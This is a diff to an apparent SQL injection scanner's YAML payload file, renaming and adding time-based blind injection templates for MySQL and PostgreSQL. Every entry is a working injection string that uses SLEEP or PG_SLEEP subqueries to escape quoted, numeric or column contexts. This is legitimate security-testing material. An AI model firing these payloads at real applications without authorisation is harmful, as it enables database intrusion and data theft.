@@ -38,16 +38,20 @@ unions:
 # The delay is in a subquery that refers to no row, which the database evaluates once however many rows the statement
 # reads. It is part of the value, so it runs in any clause, and whether or not a row matches. MySQL's make the value NULL.
 delays:
-  - {name: mysql-number, pattern: 'VALUE-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
-  - {name: postgres-number, pattern: 'VALUE-(Select(0)FROM PG_SLEEP(SECONDS))-0', needs: [number], unread: true, from: standard}
-  - {name: mysql-string, pattern: "VALUE'-(Select(a-NULL)FROM(Select(SLEEP(SECONDS))a)a)-'", when: [no-unread], from: standard}
+  - {name: mysql-after-number, pattern: 'VALUE-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
+  - {name: postgres-number, pattern: 'VALUE-(Select(0)FROM(Select(PG_SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
+  - {name: mysql-after-string, pattern: "VALUE'-(Select(a-NULL)FROM(Select(SLEEP(SECONDS))a)a)-'", when: [no-unread], from: standard}
   - {name: mysql-any-quote, needs: [unread], unread: true, from: standard,
      pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'\"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-\""}
   - {name: postgres-string, pattern: "VALUE'||(Select(PG_SLEEP(SECONDS)::TEXT))||'", unread: true, from: standard}
   - {name: postgres-quoted-number, pattern: "VALUE'-(Select(0)FROM PG_SLEEP(SECONDS))-'0", needs: [number], when: [blind], from: standard}
   - {name: mysql-column, pattern: 'VALUE,(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)', when: [blind identifier no-reflected], from: standard}
   - {name: postgres-column, pattern: 'VALUE,(Select(NULL::INT)FROM PG_SLEEP(SECONDS))', when: [blind identifier no-reflected], from: standard}
-  - {name: mysql-double-quoted, pattern: 'VALUE"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-"', when: [blind, double], from: standard}
+  - {name: mysql-after-double-quoted, pattern: 'VALUE"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-"', when: [blind, double], from: standard}
+  # These need no minus sign, but run only if the value matches a row.
+  - {name: mysql-number, pattern: 'VALUE AND 0=(SELECT a FROM (SELECT SLEEP(SECONDS) AS a) a)', needs: [number], from: deep}
+  - {name: mysql-string, pattern: "VALUE' AND 0=(SELECT a FROM (SELECT SLEEP(SECONDS) AS a) a) AND 'a' LIKE 'a", from: deep}
+  - {name: mysql-double-quoted, pattern: 'VALUE" AND 0=(SELECT a FROM (SELECT SLEEP(SECONDS) AS a) a) AND "a" LIKE "a', from: deep}
 
 # SQLite cannot sleep. No other database takes a recursion that is not declared as one.
 efforts:
